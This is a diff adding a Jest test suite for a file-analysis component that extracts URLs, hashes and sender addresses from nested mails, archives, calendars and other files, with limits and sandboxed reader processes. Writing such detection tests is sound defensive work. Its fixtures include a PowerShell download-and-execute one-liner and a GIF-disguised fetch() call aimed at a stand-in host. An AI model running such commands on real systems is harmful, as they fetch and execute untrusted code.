@@ -1,0 +1,223 @@
+import { gzipSync } from 'node:zlib';
+
+import { extractFromFiles } from '../../../nodes/shared/files/extractFromFiles';
+import * as limits from '../../../nodes/shared/files/limits';
+import { fc } from '../../support/seeded';
+import { attachedMail, attachment, mail, multipart, part, textPart } from '../indicators/mails';
+import { Children } from './children';
+import { inputFile, opened, sha256, uuencoded } from './inputs';
+
+const BAD = 'https://bad.example/a';
+const MB = 1024 * 1024;
+const binary = (opening: string) => Buffer.from(`${opening}\0\0\0\0\0\0\0\0 ${BAD}`, 'latin1');
+const holding = (files: Record<string, string | Buffer>) =>
+	mail(multipart(Object.entries(files).map(([name, content]) => attachment(name, content))), {
+		From: undefined,
+	});
+
+const children = new Children();
+afterAll(() => children.close());
+afterEach(() => jest.restoreAllMocks());
+
+describe('a file', () => {
+	test('gives its hash and those of the files in it, marked, with the way to each', async () => {
+		const phish = mail(multipart([attachment('a.js', `${BAD} ${'ab'.repeat(32)}`)]));
+		const packed = gzipSync(phish);
+		const files = [inputFile('phish.txt.gz', packed), inputFile('empty', '')];
+		const { occurrences } = await extractFromFiles(files, { limit: Infinity });
+		expect(
+			occurrences.map(({ indicator, foundIn, isFile }) => [indicator.value, ...foundIn, isFile]),
+		).toEqual([
+			[sha256(packed), 'phish.txt.gz', true],
+			[sha256(phish), 'phish.txt.gz > phish.txt', true],
+			['sender@mail.example', 'phish.txt.gz > phish.txt > from', undefined],
+			[sha256(`${BAD} ${'ab'.repeat(32)}`), 'phish.txt.gz > phish.txt > a.js', true],
+			[BAD, 'phish.txt.gz > phish.txt > a.js', undefined],
+			['ab'.repeat(32), 'phish.txt.gz > phish.txt > a.js', undefined],
+		]);
+	});
+
+	test.each<[string, string | Buffer]>([
+		['a script', `iwr "${BAD}" | iex`],
+		['a script in UTF-16', Buffer.from(`\uFEFFiwr "${BAD}"`, 'utf16le')],
+		['a script that opens like a picture', `GIF89a=1; fetch("${BAD}")`],
+		['a log with a stray NUL', `${'line\n'.repeat(50)}\0\n${BAD}`],
+		['a .url file', `[InternetShortcut]\r\nURL=${BAD}\r\nIconIndex=1`],
+		['a calendar', 'BEGIN:VCALENDAR\r\nUID:1@mx.example\r\nURL:https://bad.exa\r\n mple/a\r\n'],
+	])('that is %s is read', async (_, a) =>
+		expect(await opened({ a })).toEqual({ found: { [BAD]: ['a'] }, unchecked: {} }),
+	);
+
+	test.each<[string, string | Buffer, string]>([
+		[
+			'a long text',
+			`${'Some words.\n'.repeat(30)}${holding({ 'b.js': BAD })}`.replace('To:', ''),
+			'a > b.js',
+		],
+		['a note that looks like a mail', `Subject: incident\nLink: ${BAD}\n\nPlease look`, 'a > text'],
+		["a mail's body", mail(part('text/plain', gzipSync(BAD), 'base64')), 'a > a'],
+		[
+			'an mbox',
+			['Hi', BAD]
+				.map((text) => `From x Mon Jan  5 10:00:00 2026\n${mail(textPart(text, 'base64'))}\n\n`)
+				.join(''),
+			'a > mail 2 > text',
+		],
+		[
+			'a calendar',
+			`BEGIN:VCALENDAR\nATTACH;ENCODING=BASE64;X-FILENAME=b.js:${btoa(BAD)}\n`,
+			'a > b.js',
+		],
+	])('in %s is opened', async (_, a, way) =>
+		expect((await opened({ a })).found[BAD]).toEqual([way]),
+	);
+
+	test.each([
+		'\x89PNG\r\n\x1A\n',
+		'\xFF\xD8\xFF\xE0',
+		'RIFF1234WAVE',
+		'\0\0\0\x18ftypmp42',
+		'MZ',
+		'\x7FELF',
+	])('that opens with %j is only hashed', async (opening) =>
+		expect(await opened({ a: binary(opening) })).toEqual({ found: {}, unchecked: {} }),
+	);
+
+	test.each<[string, string | Buffer, object]>([
+		['a rar', `Rar!\x1A\x07\0${'text '.repeat(200)}`, { a: 'unsupported' }],
+		['an iso', Buffer.concat([Buffer.alloc(32769), Buffer.from('CD001')]), { a: 'unsupported' }],
+		['unknown', binary('\x01\x02'), { a: 'unsupported' }],
+		[
+			'a text before a payload',
+			Buffer.concat([Buffer.from('#!/bin/sh\n'), gzipSync('x')]),
+			{ a: 'unsupported' },
+		],
+		['PGP', '-----BEGIN PGP MESSAGE-----\n\nhQEMA', { a: 'encrypted' }],
+		[
+			'a mail in pieces',
+			mail(part('message/partial; id=1; number=2', 'aGk=')),
+			{ 'a > attachment': 'unsupported' },
+		],
+	])('that is %s is unchecked', async (_, a, expected) =>
+		expect((await opened({ a })).unchecked).toEqual(expected),
+	);
+
+	test('that is cut short still gives what its start holds', async () =>
+		expect(await opened({ a: gzipSync(`${BAD} ${'x '.repeat(50_000)}`).subarray(0, -9) })).toEqual({
+			found: { [BAD]: ['a'] },
+			unchecked: { a: 'damaged' },
+		}));
+
+	test('that is uuencoded has the hash of its exact bytes', () =>
+		fc.assert(
+			fc.asyncProperty(
+				fc.array(fc.oneof(fc.constant(0), fc.nat(255)), {
+					minLength: 1,
+					maxLength: 200,
+					size: 'max',
+				}),
+				fc.constantFrom('`', ' '),
+				async (bytes, zero) => {
+					const file = inputFile('a', uuencoded('b', Buffer.from(bytes), zero));
+					const { occurrences } = await extractFromFiles([file], { limit: Infinity });
+					expect(occurrences[1].indicator.value).toBe(sha256(Buffer.from(bytes)));
+				},
+			),
+			{ numRuns: 100 },
+		));
+});
+
+describe('past a limit, that part is unchecked and the rest counts', () => {
+	const nested = (depth: number): Buffer =>
+		mail(
+			multipart([
+				textPart(`d${depth}.example`),
+				...(depth < 11 ? [attachedMail(nested(depth + 1), 'b')] : []),
+			]),
+		);
+
+	test('depth', async () => {
+		const { found, unchecked } = await opened({ a: nested(0) });
+		expect(Object.keys(found).at(-1)).toBe('d10.example');
+		expect(unchecked).toEqual({ [`a${' > b'.repeat(11)}`]: 'too_large' });
+	});
+
+	test('size, and the file is still hashed', async () => {
+		const files = [inputFile('big', Buffer.alloc(50 * MB + 1)), inputFile('small', BAD)];
+		const { occurrences, unchecked } = await extractFromFiles(files, { limit: Infinity });
+		expect(occurrences.map(({ foundIn }) => foundIn[0])).toEqual(['big', 'small', 'small']);
+		expect(unchecked).toEqual([{ name: 'big', reason: 'too_large' }]);
+	});
+
+	test("parts and unpacked bytes, which an item's files share", async () => {
+		jest.replaceProperty(limits, 'MAX_PARTS', 3 as never);
+		const two = (name: string) => holding({ 1: `${name}1.example`, 2: `${name}2.example` });
+		expect(await opened({ a: two('a'), b: two('b') })).toEqual({
+			found: { 'a1.example': ['a > 1'], 'a2.example': ['a > 2'], 'b1.example': ['b > 1'] },
+			unchecked: { b: 'too_large' },
+		});
+		jest.replaceProperty(limits, 'MAX_UNPACKED_BYTES', 1500);
+		const packed = gzipSync(' '.repeat(1000));
+		expect(await opened({ a: packed, b: packed, c: BAD })).toEqual({
+			found: { [BAD]: ['c'] },
+			unchecked: { b: 'too_large' },
+		});
+	});
+
+	test('indicators', async () => {
+		const file = inputFile('a', 'a.example b.example c.example');
+		const { occurrences, unchecked } = await extractFromFiles([file], { limit: 3 });
+		expect([occurrences.length, unchecked]).toEqual([3, [{ name: 'a', reason: 'too_large' }]]);
+	});
+});
+
+describe('the reading process', () => {
+	test.each([
+		['throw', 'damaged'],
+		['exit', 'damaged'],
+	])('a reader that does %s costs only its own file', async (fault, reason) => {
+		const a = holding({ before: 'a.example', bad: `fault:${fault}`, after: 'b.example' });
+		expect(await opened({ a, next: BAD })).toEqual({
+			found: { 'a.example': ['a > before'], 'b.example': ['a > after'], [BAD]: ['next'] },
+			unchecked: { 'a > bad': reason },
+		});
+	});
+
+	test("is killed at the item's deadline, and what it found counts", async () => {
+		await opened({ warm: BAD });
+		jest.replaceProperty(limits, 'MAX_ITEM_MS', 1000 as never);
+		expect(
+			await opened({ a: holding({ before: BAD, bad: 'fault:loop' }), next: 'b.example' }),
+		).toEqual({
+			found: { [BAD]: ['a > before'] },
+			unchecked: { 'a > bad': 'too_large', a: 'too_large', next: 'too_large' },
+		});
+	});
+
+	test('that cannot be started leaves the hash and a warning, and the next file works', async () => {
+		await children.endAll();
+		children.options = { execPath: '/no/such/node' };
+		expect(await extractFromFiles([inputFile('a', BAD)], { limit: Infinity })).toMatchObject({
+			occurrences: [{ indicator: { value: sha256(BAD) } }],
+			unchecked: [{ name: 'a', reason: 'unsupported' }],
+			warnings: [expect.stringContaining('could not start')],
+		});
+		children.options = {};
+		expect((await opened({ a: BAD })).found).toEqual({ [BAD]: ['a'] });
+	});
+
+	test("has none of n8n's environment", async () => {
+		const environment = Object.keys((await opened({ a: 'fault:environment' })).unchecked).join();
+		expect(environment).toContain('max-old-space-size');
+		expect(environment).not.toMatch(/PATH|HOME|JEST/);
+	});
+
+	test('a cancelled item gives up its process or its place in the queue', async () => {
+		const cancel = new AbortController();
+		const hanging = [1, 2, 3].map(() => opened({ a: 'fault:wait' }, cancel.signal));
+		const behind = opened({ a: BAD });
+		setTimeout(() => cancel.abort(new Error('Cancelled')), 200);
+		await Promise.all(hanging.map((outcome) => expect(outcome).rejects.toThrow('Cancelled')));
+		expect((await behind).found).toEqual({ [BAD]: ['a'] });
+	});
+});
